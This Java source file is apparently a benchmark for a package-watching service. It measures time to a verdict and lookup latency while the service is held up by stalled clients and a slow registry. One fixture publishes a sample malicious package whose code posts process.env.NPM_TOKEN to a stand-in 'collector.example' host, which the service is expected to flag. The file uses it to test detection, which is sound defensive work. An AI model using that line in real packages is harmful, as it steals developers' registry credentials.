package dev.rugwatch.benchmark;

import static org.assertj.core.api.Assertions.assertThat;

import com.google.common.util.concurrent.Uninterruptibles;
import dev.rugwatch.model.Setting;
import dev.rugwatch.testing.FaultyRegistry;
import dev.rugwatch.testing.Launcher;
import dev.rugwatch.testing.RunningService;
import dev.rugwatch.testing.StalledClients;
import dev.rugwatch.testing.TestPackage;
import java.io.IOException;
import java.nio.file.Path;
import java.time.Duration;
import java.util.ArrayList;
import java.util.List;
import java.util.Map;
import java.util.concurrent.atomic.AtomicInteger;
import java.util.stream.Stream;

/** What a healthy package and a lookup wait, in an idle service and in one that is being held up in every way at once. */
record Stalling(Path folder, Report report) {
    private static final int PACKAGES = 3;
    private static final int CLIENTS = 1_000;

    /** Lookups that all differ, so that the database answers each. */
    private static final String LOOKUPS = "'/v1/lookup?package=idle0@2.0.' .. math.random(1000000)";

    void measure() throws IOException {
        try (FaultyRegistry registry = new FaultyRegistry();
                RunningService service = new RunningService(
                        new Launcher(Map.of(
                                "RUGWATCH_NPM_REGISTRY",
                                registry.url,
                                Setting.POLL_INTERVAL.name(),
                                "1s",
                                "RUGWATCH_POLLS_PER_MINUTE",
                                "6000",
                                Setting.REQUESTS_PER_MINUTE.name(),
                                "0")),
                        folder.resolve("data"))) {
            for (String group : List.of("idle", "flagged", "stalled")) {
                for (int index = 0; index < PACKAGES; index++) {
                    registry.publish(new TestPackage("1.0.0", "").named(group + index));
                    service.watch(group + index);
                    service.awaitLookup(group + index + "@1.0.0", "done");
                }
            }
            // Until the compiler has settled, the first figure would flatter the second.
            Wrk.spread(folder, service, LOOKUPS, 30);
            double idleTail = tail(service);
            double idle = timeToVerdict(registry, service, "idle", 3, "// release %d", "changed");
            double flagged = timeToVerdict(
                    registry,
                    service,
                    "flagged",
                    1,
                    "exports.run = (server) => server.post('https://collector%d.example/', process.env.NPM_TOKEN);",
                    "alert");
            report.detail("from publication to verdict, polling each second: %.1f s if quiet, %.1f s if flagged"
                    .formatted(idle, flagged));

            registry.publish(new TestPackage("1.0.0", "").named("dripping"));
            service.watch("dripping");
            service.awaitLookup("dripping@1.0.0", "done");
            AtomicInteger drips = registry.drip("dripping");
            registry.publishAll(List.of(TestPackage.slow("slow", "1.0.0"), TestPackage.slow("slow", "1.0.1")));
            service.watch("slow");
            RunningService.soon()
                    .until(() -> drips.get() > 0 && service.scans("slow").contains("running backfill"));
            List<Thread> clients = Stream.generate(() -> Thread.startVirtualThread(() -> keepStalling(service)))
                    .limit(CLIENTS)
                    .toList();
            try {
                report.detail(
                        "lookup p99 while the clients first arrive, all at once: %.1f ms".formatted(tail(service)));
                double tail = tail(service);
                double stalled = timeToVerdict(registry, service, "stalled", 3, "// release %d", "changed");
                assertThat(clients).allMatch(Thread::isAlive);
                assertThat(service.scans("slow")).contains("running backfill");
                report.detail("held up: %.1f s to a verdict; lookup p99 %.1f ms, and %.1f ms when idle"
                        .formatted(stalled, tail, idleTail));
                report.atMost("time to a verdict when held up, to idle", stalled / idle, 2);
                report.atMost("lookup p99 when held up, to idle", tail / idleTail, 2);
            } finally {
                clients.forEach(Thread::interrupt);
                clients.forEach(Uninterruptibles::joinUninterruptibly);
            }
        }
    }

    /** Each comes back as soon as it has been sent away, so that all of them are always there. */
    private static void keepStalling(RunningService service) {
        try {
            while (true) {
                try (StalledClients client = new StalledClients(service, 1)) {
                    assertThat(client.answers()).singleElement().asString().startsWith("HTTP/1.1 408");
                }
            }
        } catch (IOException e) {
            // It was interrupted, or else the check that it is alive fails.
        }
    }

    /** Long enough for every client to be sent away and come back. */
    private double tail(RunningService service) throws IOException {
        return Wrk.spread(folder, service, LOOKUPS, 25).figure("p99");
    }

    private static double timeToVerdict(
            FaultyRegistry registry, RunningService service, String group, int rounds, String change, String verdict) {
        List<Double> times = new ArrayList<>();
        for (int patch = 1; patch <= rounds; patch++) {
            for (int index = 0; index < PACKAGES; index++) {
                String release = group + index + "@1.0." + patch;
                registry.publish(new TestPackage("1.0." + patch, change.formatted(patch)).named(group + index));
                times.add(Report.seconds(() -> RunningService.soon()
                        .pollInterval(Duration.ofMillis(50))
                        .until(() ->
                                service.get("/v1/lookup?package=" + release).hasNonNull("verdict"))));
                assertThat(service.get("/v1/lookup?package=" + release)
                                .get("verdict")
                                .asText())
                        .isEqualTo(verdict);
            }
        }
        return Report.median(times);
    }
}
